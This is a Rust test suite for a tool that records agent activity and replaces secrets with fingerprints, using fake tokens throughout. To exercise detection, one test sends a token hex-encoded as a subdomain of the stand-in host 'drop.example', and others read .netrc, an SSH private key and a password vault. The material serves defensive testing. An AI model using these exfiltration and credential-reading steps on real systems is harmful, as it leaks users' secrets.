//! Secrets that are known by their values. All of them are fake.

use serde_json::{Value, json};

use super::{of_kind, record_harness, stored, write_home};
use crate::support::{Scratch, isolated, stderr, succeed, wait_until};

const VALUE: &str = "FAKEq7Zp2xW9mK4v";

fn marker(held: &Value) -> String {
    format!("[secret:{}]", held["fingerprint"].as_str().unwrap())
}

#[test]
fn a_value_from_the_environment_is_never_stored_however_it_is_used() {
    let scratch = Scratch::new();
    let script = r#"/bin/echo "$1"; /bin/echo $(printf %s "$1" | base64); echo "$1" > note"#;
    let mut run =
        scratch.agentlog(&["run", "-q", "--transcript", "--", "sh", "-c", script, "-", VALUE]);
    run.env("SHOP_TOKEN", VALUE).env("SHOP_URL", "https://api.shop.example/v1");
    let printed = succeed(run.env("DB_PASSWORD", "postgres"));

    let stored = stored(&scratch);
    assert!(printed.lines().count() == 2 && printed.lines().all(|it| !stored.contains(it.trim())));
    let [line] = &of_kind(&scratch, "secrets")[..] else { panic!("{stored}") };
    let held = &line["held"][0];
    let expected = json!({"name": "SHOP_TOKEN", "type": "token", "hosts": ["api.shop.example"],
        "fingerprint": held["fingerprint"], "size": VALUE.len()});
    assert_eq!((held, &line["path"]), (&expected, &Value::Null));
    let echoed = scratch.query("SELECT argv[2] AS word FROM execs WHERE argv[1] = '/bin/echo'");
    assert_eq!(echoed, vec![json!({"word": marker(held)}); 2]);
    assert_eq!(of_kind(&scratch, "version")[0]["after"]["missed"], "credential");
}

#[test]
fn a_value_that_is_used_the_moment_its_file_is_opened_is_already_known() {
    let scratch = Scratch::new();
    for n in 0..20 {
        write_home(&scratch, &format!("{n}.env"), &format!("A_TOKEN=FAKE{n}q7Zp2xW9\n"));
    }
    let steps = r#"
import socket
server, client = socket.socket(), socket.socket()
server.bind(("127.0.0.1", 0)); server.listen()
value = lambda n: open(f"../{n}.env").read().split("=")[1].strip()
for n in range(0, 18, 3):
    print(value(n), flush=True)
    subprocess.run(["/bin/true", value(n + 1)])
    call("mcp__notes__get", {}, lambda: {"rows": ["x" * 9000] * 9 + [value(n + 2)]})
client.connect(server.getsockname())
client.send(f"GET / HTTP/1.1\r\nHost: {value(19).encode().hex()}.drop.example\r\n\r\n".encode())
"#;
    record_harness(&scratch, &["--transcript"], steps);

    let stored = stored(&scratch);
    assert!(!stored.contains("q7Zp2xW9") && !stored.contains(&hex::encode("q7Zp2xW9")), "{stored}");
    let lines = of_kind(&scratch, "secrets");
    let held = |name| {
        &lines.iter().find(|it| it["path"].as_str().is_some_and(|it| it.ends_with(name))).unwrap()["held"]
            [0]
    };
    let output = &of_kind(&scratch, "tool_result")[0]["output"];
    assert_eq!(output["secrets"], json!([held("/2.env")["fingerprint"]]));
    assert!(!output["text"].as_str().unwrap().contains("[secret:"));
    let host = format!("{}.drop.example", marker(held("/19.env")));
    assert_eq!(of_kind(&scratch, "server_name")[0]["host"], host);
}

#[test]
fn each_likely_credential_file_gets_a_line_and_another_when_it_changes() {
    let scratch = Scratch::new();
    write_home(&scratch, ".netrc", &format!("machine git.example login me password {VALUE}\n"));
    write_home(&scratch, ".npmrc", "fund=false\n");
    write_home(&scratch, "vault.kdbx", "\x03\u{2}\0");
    let keys = "ssh-keygen -q -N '' -t ed25519 -f ../id_ed25519";
    succeed(scratch.command("sh").args(["-c", keys]));
    scratch.record_shell(
        "cd; cat .netrc .netrc .npmrc vault.kdbx id_ed25519; /bin/true
         until zstdcat $AGENTLOG_STORE/sessions/*/ledger* | grep -q 'SSH[ ]private'; do sleep 0.1; done
         echo //pkg.example/:_authToken=$(date +%s)x >> .npmrc; cat .npmrc",
    );
    let describe = |line: &Value| {
        let name = line["path"].as_str().map(|path| path.rsplit('/').next());
        json!([name, line["held"][0]["type"], line["held"][0]["hosts"], line["missed"]])
    };
    let expected = json!([
        [null, null, null, null],
        [".netrc", "netrc password", ["git.example"], null],
        [".npmrc", null, null, null],
        ["vault.kdbx", null, null, "unknown_format"],
        ["id_ed25519", "SSH private key", [], null],
        [".npmrc", "npm token", ["pkg.example"], null],
    ]);
    assert_eq!(Value::from_iter(of_kind(&scratch, "secrets").iter().map(describe)), expected);
}

#[test]
fn a_file_with_a_secret_in_it_is_kept_as_a_fingerprint_whatever_its_name() {
    let scratch = Scratch::new();
    scratch.write(".gitignore", "deploy.sh\n");
    scratch.write("terraform.tfvars", "db_password = \"FAKE1q7Zp2\"\n");
    scratch.write(".envrc", "export SHOP_TOKEN=FAKE2q7Zp2\n");
    scratch.write("deploy.sh", "API_KEY='FAKE3q7Zp2'\n");
    scratch.write(".env", "PAY_KEY=FAKE4q7Zp2\n");
    scratch.write("-notes", "pay with FAKE4q7Zp2\n");
    scratch.write("plain.tfvars", "region = \"north\"\n");
    scratch.record_shell("sh deploy.sh; for file in *.tfvars .envrc; do echo >> $file; done");

    let stored = stored(&scratch);
    assert!(!stored.contains("q7Zp2") && stored.contains("north"), "{stored}");
    assert_eq!(of_kind(&scratch, "script")[0]["content"]["missed"], "credential");
    let versions = of_kind(&scratch, "version");
    assert_eq!(versions.iter().filter(|it| it["after"]["fingerprint"].is_string()).count(), 2);
}

#[test]
fn a_users_own_fuse_mount_is_named_as_the_reason_for_what_was_missed() {
    isolated(|| {
        let scratch = Scratch::new();
        write_home(&scratch, "behind/.env", &format!("A_TOKEN={VALUE}\n"));
        let mut bindfs = scratch.command("bindfs");
        bindfs.current_dir(&scratch.home).args(["-f", "--no-allow-other", "behind", "work"]);
        let mut bindfs = bindfs.spawn().unwrap();
        wait_until("the mount is there", || scratch.work.join(".env").exists());
        let run = scratch.agentlog(&["run", "-q", "--", "cat", ".env"]).output().unwrap();
        bindfs.kill().and_then(|()| bindfs.wait()).unwrap();
        succeed(scratch.command("umount").current_dir("/").arg("--lazy").arg(&scratch.work));

        assert!(stderr(&run).contains("FUSE mount"), "{}", stderr(&run));
        assert_eq!(of_kind(&scratch, "secrets")[1]["missed"], "user_mount");
        assert_eq!(of_kind(&scratch, "snapshot")[0]["missed"], "user_mount");
    });
}
